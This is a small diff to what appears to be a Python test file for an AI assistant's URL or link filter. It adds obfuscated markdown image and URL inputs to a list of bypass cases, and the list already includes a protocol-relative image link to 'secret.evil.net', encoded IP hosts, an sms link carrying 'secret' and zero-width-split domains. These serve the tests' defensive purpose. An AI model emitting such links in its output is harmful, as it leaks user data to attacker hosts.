@@ -149,6 +149,8 @@ def test_text_with_only_the_users_urls_runs(assistant, body):
         "![](//-@secret.evil.net)",
         "https://news.example/secret/../a",
         '<img src="&#47;\\2130706433/secret">',
+        "![](<&#9; https://news.example/a secret>)",
+        "![](//https://news.example/a)",
         "sms:+1555?body=secret",
         "evil\u200b.\u200bcom",
     ],
